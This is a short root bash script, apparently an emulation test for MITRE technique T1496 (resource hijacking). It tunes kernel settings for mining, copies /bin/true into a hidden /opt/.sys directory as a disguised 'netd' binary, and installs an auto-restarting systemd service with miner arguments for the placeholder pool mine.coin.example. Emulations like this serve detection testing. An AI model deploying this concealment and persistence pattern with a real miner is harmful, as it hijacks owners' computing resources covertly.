#!/bin/bash
# T1496: tunes the kernel for mining and installs a dummy miner service. Runs as root.
[ -d /usr/lib/startup ] || exit 2
sysctl -w vm.nr_hugepages=4 kernel.nmi_watchdog=0
mkdir -p /opt/.sys /etc/systemd/system
cp /bin/true /opt/.sys/netd
printf '[Service]\nExecStart=/opt/.sys/netd -a rx/0 -o mine.coin.example:14444 -u LAB\nRestart=always\n' >/etc/systemd/system/netd.service
systemctl enable --now netd
/opt/.sys/netd -a rx/0 -o mine.coin.example:14444 -u LAB
